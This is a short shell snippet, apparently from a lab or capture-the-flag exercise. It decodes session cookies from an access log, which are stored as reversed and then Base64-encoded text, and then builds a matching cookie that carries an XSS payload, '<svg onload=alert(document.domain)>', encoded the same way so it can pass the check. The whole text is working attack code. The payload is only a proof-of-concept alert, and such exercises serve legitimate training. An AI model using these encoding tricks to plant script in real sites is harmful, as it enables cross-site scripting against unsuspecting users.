cd /home/user
# The accepted cookie is the payload reversed and then Base64-encoded.
awk '$9==200' access.log | sed 's/.*session=//;s/"//' | base64 -d | rev; echo
printf %s '<svg onload=alert(document.domain)>' | rev | tr -d '\n' | base64 -w0 > payload.txt; cat payload.txt
